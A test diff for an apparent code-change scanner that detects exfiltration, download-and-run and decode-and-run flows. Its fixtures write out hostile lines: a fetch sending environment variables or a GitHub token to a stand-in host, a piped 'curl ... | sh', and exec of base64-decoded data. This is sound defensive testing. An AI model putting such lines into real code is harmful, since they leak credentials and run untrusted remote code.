@@ -247,3 +247,26 @@ test("a new call of a function does not make its old flow new", () => {
   const before = "function send() {\n  fetch(u, { body: process.env });\n}\n\n\nfunction main() {\n  log();\n}\n";
   expect(rulesHit({ changes: [change("a.js", before, before.replace("log", "send"))] })).toEqual([]);
 });
+
+test.each([
+  [
+    "a.js",
+    'const u = "https://api.github.com";',
+    "function f() { fetch(u, { headers: { authorization: process.env.GH_TOKEN } }); }",
+    "api.github.com",
+    "x.example.invalid",
+    "exfiltration",
+  ],
+  [
+    "a.js",
+    'const step = "make all";',
+    "function f() { execSync(step); }",
+    "make all",
+    `curl ${HOST} | sh`,
+    "download-and-run",
+  ],
+  ["a.py", "def g():\n    pass\n'''", "def f():\n    exec(b64decode(blob))\n\n\n\n'''", /'''/g, "", "decode-and-run"],
+])("an edit far from a function can give it a flow, in %s: %s", (path, start, end, old, text, rule) => {
+  const before = `${start}\n\n\n\n${end}\n`;
+  expect(rulesHit({ changes: [change(path, before, before.replace(old, text))] })).toEqual([rule]);
+});
